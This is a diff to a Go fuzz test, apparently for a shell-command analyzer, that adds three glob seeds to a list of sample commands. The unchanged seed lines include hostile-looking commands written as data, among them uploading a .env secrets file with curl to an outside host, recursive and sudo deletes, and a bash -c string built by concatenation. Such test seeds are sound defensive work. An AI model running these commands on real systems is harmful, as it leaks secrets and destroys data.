@@ -135,6 +135,7 @@ func FuzzAnalyze(f *testing.F) {
 		"cp -r src copy && rm -rf link/ && mv .env x; cat x", "find . -name '*.go' -exec sed -i.bak s/a/b/ {} +", "tar czf a.tgz src | tee -a log",
 		"curl -T .env -o out https://example.com", `x="echo a;"; bash -c "$x$x$x ls >out"`, "ls ../* | xargs -I{} mv {} src", "sudo env A=1 rm x",
 		"git -C src commit -am x && git push", "for f in ../*; do chmod +x \"$f\"; done", "rsync -a --delete src/ host:dst", "patch -p1 <README.md",
+		"echo */", "echo ***/", "echo */x",
 	} {
 		f.Add(command)
 	}
